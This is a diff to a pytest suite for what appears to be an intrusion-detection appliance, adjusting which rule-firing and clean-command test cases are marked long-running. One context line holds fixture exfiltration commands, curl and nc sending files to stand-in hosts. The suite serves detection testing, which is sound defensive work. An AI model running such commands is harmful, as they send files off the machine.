@@ -32,7 +32,8 @@ def test_the_shipped_rules_all_load(appliance):
     assert all(f"{technique}:" in (ROOT / "reports/page/techniques.js").read_text() for technique in techniques)
 
 
-@pytest.mark.parametrize("file", SHIPPED, ids=lambda file: file.stem)
+@pytest.mark.parametrize("file", [  # a change to a cron table makes a run wait for the next minute
+    pytest.param(file, id=file.stem, marks=[pytest.mark.long] * (file.stem == "persistence")) for file in SHIPPED])
 def test_every_shipped_rule_fires(appliance, file):
     run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh")
     assert {rule["name"] for rule in yaml.safe_load_all(file.read_text()) if "level" in rule} - names(run) == set()
@@ -57,7 +58,7 @@ curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--"
 
 
 @pytest.mark.parametrize("command", [
-    pytest.param(command, id=f"{number}-{command.split()[0]}", marks=[pytest.mark.long] * (number % 4 != 1))
+    pytest.param(command, id=f"{number}-{command.split()[0]}", marks=[pytest.mark.long] * (number % 8 != 2))
     for number, command in enumerate(ORDINARY)])
 def test_ordinary_work_is_clean(appliance, command):
     run = appliance.shell(f"set -e\n{command}")
